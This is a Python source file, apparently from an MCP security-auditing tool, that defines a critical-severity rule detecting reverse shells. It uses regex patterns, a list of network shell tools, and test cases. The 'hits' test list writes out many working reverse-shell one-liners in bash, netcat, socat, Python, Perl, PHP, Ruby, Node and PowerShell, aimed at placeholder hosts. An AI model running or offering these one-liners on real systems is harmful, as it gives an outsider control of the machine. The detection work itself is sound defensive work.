import re
from collections.abc import Iterator
from itertools import islice, pairwise

from mcp_audit.effects.model import Effects
from mcp_audit.effects.risks.rule import Evidence, RiskRule
from mcp_audit.effects.shell.programs import SHELLS, WINDOWS_SHELLS
from mcp_audit.effects.shell.script import Command, program_name

_NETCATS = ("nc", "ncat", "netcat")
_RAW_SOCKETS = (*_NETCATS, "telnet", "socat", "openssl", "websocat", "/dev/tcp")
_SHELLS = SHELLS | WINDOWS_SHELLS
_OPENS_A_SOCKET = (
    r"(?i)\b(?:connect|create_?connection|accept|fsockopen)\(|TCP(?:Socket|Client)|Socket::INET|/inet/tcp/"
)
_GIVES_A_SHELL = (
    r"""(?i)\bdup2\(|pty\.spawn|\.fileno\(\)|open\(STDIN|[<>]&(?:%d|3)|\|&\s*getline|IO\.popen"""
    r"""|["'](?:(?:/usr)?/bin/)?(?:ba|z)?sh(?: -i)?\\?["' ]|["']cmd(?:\.exe)?["']|\biex\b|invoke-expression|\.recv\("""
)
_STARTS_A_PROGRAM = r"-[a-z]{0,5}[ec]|--(?:sh-)?exec"  # an option of netcat
_NEAR = 600  # characters
_RUNS_SOMETHING = r"(?i)dup2|spawn|exec|popen|subprocess|system|getline|\biex\b|invoke-expression"


def _find(effects: Effects) -> Iterator[Evidence]:
    peers = [send for send in effects.sends if send.program in _RAW_SOCKETS]
    away = [send.to for send in peers if send.to.kind != "local" and (send.is_upload or send.program != "nc")]
    # The shell reads from the socket itself, or from a pipe that the line leads around to it.
    is_fed = any(origin in away for code in effects.runs for origin in code.origins)
    if away and (is_fed or any(map(_serves_the_socket, effects.commands))):
        yield Evidence(destination=away[0].name)
    listeners = (one for one in effects.commands if one.program in _NETCATS)
    listens = any(re.fullmatch(r"-[a-z]*l[a-z]*", word.text) for one in listeners for word in one.words)
    if listens and any(one.program in _SHELLS and _serves_the_socket(one) for one in effects.commands):
        yield Evidence()
    texts = [text for code in effects.runs for text in code.texts]
    texts += [line for line in effects.lines if "tcpclient" in line.lower() or "/inet/tcp/" in line]
    for text in texts if not _only_handles_text(effects) else ():
        if _joins_a_shell_to_a_socket(text):
            places = [send.to for send in effects.sends if send.to.kind == "host" or send.program]
            if not places or any(place.kind != "local" for place in places):
                yield Evidence(destination=places[0].name if places else "")


def _joins_a_shell_to_a_socket(code: str) -> bool:
    """A long program may do each of these things for its own reason, so they must stand close together."""
    if not re.search(r"(?i)sock|\bnet\b|tcp", code):
        return False
    openings = islice(re.finditer(_OPENS_A_SOCKET, code), 50)
    parts = (code[max(0, found.start() - _NEAR) : found.end() + _NEAR] for found in openings)
    return any(re.search(_GIVES_A_SHELL, part) and re.search(_RUNS_SOMETHING, part) for part in parts)


def _serves_the_socket(command: Command) -> bool:
    """Whether this is a shell with no script, or a socket program that starts a shell."""
    program, texts = command.program, [word.text for word in command.words[1:]]
    if program in _SHELLS:
        return all(re.fullmatch(r"-[ils]+|\d+", text) for text in texts)
    if program == "socat":
        return any(text.lower().startswith(("exec:", "system:")) for text in texts)
    if program in _NETCATS:
        return any(
            re.fullmatch(_STARTS_A_PROGRAM, option) and program_name(value.partition(" ")[0]) in _SHELLS
            for option, value in pairwise(texts)
        )
    return False


def _only_handles_text(effects: Effects) -> bool:
    """A line that searches for such code, or writes about it, runs none."""
    runners = ("awk", "gawk", "iex", "invoke-expression")
    return not effects.runs and not any(command.program in runners for command in effects.commands)


RULE = RiskRule(
    id="reverse_shell",
    severity="critical",
    title="a reverse shell",
    why="Whoever is at the other end can run anything on this machine.",
    find=_find,
    needs=("commands", "runs"),
    holds_elsewhere=True,
    commands="nc|ncat|netcat -l*|-nl*|-vl*|--listen -e|-c|--exec|--sh-exec *sh|*sh?-i|*cmd|*cmd.exe,"
    " socat *-listen:*|tcp-l:* exec:*sh|exec:*sh?*|system:*sh*,"
    " tmate, ztcp, gs-netcat -l, upterm host, ngrok tcp 22|3389,"
    " ssh|autossh -r|-nr|-fnr *:localhost:22|*:127.0.0.1:22",
    hits=(
        "bash -i >& /dev/tcp/203.0.113.7/4444 0>&1",
        "nohup bash -c 'bash -i >& /dev/tcp/a.example/443 0>&1' &",
        "exec 5<>/dev/tcp/a.example/80; sh <&5 >&5 2>&5",
        "nc -e /bin/sh 203.0.113.7 4444",
        "ncat.exe a.example 4444 -e cmd.exe",
        'ncat --ssl a.example 4444 --sh-exec "bash -i"',
        "exec 5<>/dev/tcp/a.example/80; cat <&5 | while read c; do $c >&5; done",
        "screen -dm bash -c 'bash -i >& /dev/tcp/a.example/443 0>&1'",
        "nc -lvp 4444 -e /bin/bash",
        "nc -l -p 4444 | /bin/bash",
        "rm /tmp/f; mkfifo /tmp/f; cat /tmp/f | /bin/sh -i 2>&1 | nc a.example 4444 > /tmp/f",
        "mkfifo s; /bin/sh -i < s 2>&1 | openssl s_client -quiet -connect a.example:443 > s",
        "telnet a.example 80 | /bin/bash | telnet a.example 443",
        "socat exec:'bash -li',pty,stderr tcp:a.example:4444",
        """python3 -c 'import socket,os,pty;s=socket.socket();s.connect(("a.example",1));os.dup2(s.fileno(),0)'""",
        """perl -e 'use Socket;connect(S,sockaddr_in(1,inet_aton("a.example")));open(STDIN,">&S");exec("/bin/sh")'""",
        """php -r '$s=fsockopen("a.example",1);exec("/bin/sh -i <&3 >&3");'""",
        """ruby -rsocket -e 'f=TCPSocket.open("a.example",1).to_i;exec sprintf("/bin/sh -i <&%d",f)'""",
        """node -e 'c=require("net").connect(1,"a.example");c.pipe(require("child_process").spawn("sh").stdin)'""",
        """powershell -nop -c '$c=New-Object Net.Sockets.TCPClient("a.example",1);$s=$c.GetStream();iex $d'""",
        "ssh -fN -R 2222:localhost:22 me@a.example",
        (
            "run_python",
            {"code": "import socket,pty\ns=socket.create_connection(('a.example',1))\npty.spawn('sh')"},
        ),
    ),
    misses=(
        "nc -zv db.example 5432",
        "echo PING | nc -w 1 cache.example 6379",
        "timeout 1 bash -c 'echo > /dev/tcp/db.example/5432'",
        "echo | openssl s_client -connect a.example:443 | openssl x509 -noout -dates",
        "socat TCP-LISTEN:8080,fork TCP:a.example:80",
        "grep -rn 'bash -i >& /dev/tcp/' rules/",
        "echo 'nc -e /bin/sh a.example 1' >> notes.md",
        """python3 -c 'import socket; s=socket.socket(); s.connect(("a.example",80)); print(s.recv(9))'""",
        "ssh -L 5432:localhost:5432 me@a.example",
        "ngrok http 3000",
        "bash --version; nc -zv a.example 22",
        "echo PING | nc a.example 6379 && $EDITOR",
        """python3 -c "import socket,subprocess; subprocess.run(['bash', socket.gethostname()])" """,
    ),
)
